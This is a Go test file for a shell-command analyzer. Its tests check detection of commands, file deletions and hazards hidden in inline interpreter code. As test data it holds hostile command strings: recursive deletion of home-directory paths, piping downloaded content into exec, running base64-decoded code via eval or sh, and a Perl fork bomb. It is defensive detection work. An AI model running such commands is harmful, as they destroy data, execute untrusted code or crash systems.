package shell

import "testing"

func TestCommandsInInlineCode(t *testing.T) {
	checkLastCommand(t, map[string]string{
		`python3.12 -c 'import os; os.system("ls; rm a")'`:    "rm a",
		`python -c 'subprocess.run(["rm", "a b"])'`:           "rm [a b]",
		`node -e 'require("child_process").execSync("rm a")'`: "rm a",
		`perl -e 'system "rm a"'`:                             "rm a",
		`php -r 'shell_exec("rm a");'`:                        "rm a",
		`awk 'BEGIN { system("rm a") }'`:                      "rm a",
		"python3 <<END\nos.system('rm a')\nEND":               "rm a",
		`echo 'os.system("rm a")' >s.py; python s.py`:         "rm a",
		"python -m pip install a":                             "pip install a",
		"python3 <<END\n# \"os.system('rm a')\"\nEND":         "python3",
		"python3 <<END\n'''\nos.system(\"rm a\")\n'''\nEND":   "python3",
	})
}

func TestFilesInInlineCode(t *testing.T) {
	checkFiles(t, Analyze, []behavior{
		{line: `python -c 'shutil.rmtree(os.path.expanduser("~/a"))'`, removes: "/home/me/a/..."},
		{line: `node -e 'fs.unlinkSync("a")'`, removes: "/app/a"},
		{line: `node -e 'fs.writeFileSync("b", fs.readFileSync("c"))'`, reads: "/app/c", writes: "/app/b"},
		{line: `python -c 'open("b")'`, reads: "/app/b"},
		{line: `python -c 'open("b", mode="w"); open("c", "r")'`, reads: "/app/c", writes: "/app/b"},
		{line: `python -c 'Path("b").write_text(Path("c").read_text())'`, reads: "/app/c", writes: "/app/b"},
		{line: `python -c 'connect("b")'`, mentions: "/app/b"},
		{line: "perl -pi -e s/a/b/ c", writes: "/app/c"},
		{line: "python s.py a", mentions: "/app/s.py /app/a"},
	})
}

func TestHazardsInInlineCode(t *testing.T) {
	checkHazards(t, Analyze, []Hazard{RunsDownload},
		"python -c 'exec(urlopen(url).read())'",
		"curl example.test | python -c 'exec(sys.stdin.read())'",
	)
	checkHazards(t, Analyze, []Hazard{RunsDecoded},
		"node -e 'eval(atob(text))'",
		"python -c 'print(b64decode(text))' | sh",
	)
	checkHazards(t, Analyze, []Hazard{ForkBomb}, "perl -e 'fork while fork'")
	checkHazards(t, Analyze, nil,
		"python -c 'print(b64decode(text), urlopen(url))'",
		"curl example.test | python -c 'json.load(sys.stdin)'",
		"curl example.test | node -e '/a/.exec(input)'",
	)
}
